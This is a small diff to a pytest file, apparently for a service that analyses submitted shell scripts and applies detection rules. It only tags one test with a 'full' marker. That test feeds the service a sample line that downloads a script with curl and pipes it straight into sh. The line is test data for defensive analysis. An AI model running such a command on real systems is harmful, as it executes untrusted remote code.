@@ -190,6 +190,7 @@ def test_the_other_pages(service, page):
     assert links == ["Week", "Inbox", "History", "Cases", "Rules", "Status", "Manual", "API"]
 
 
+@pytest.mark.full
 def test_a_stage_is_supplied_and_a_rule_is_tried_imported_and_applied(service, page, tmp_path):
     number = service.report(service.submit("curl -s https://next.example/2 | sh", "first.sh"))["id"]
     page.goto(f"/analyses/{number}")
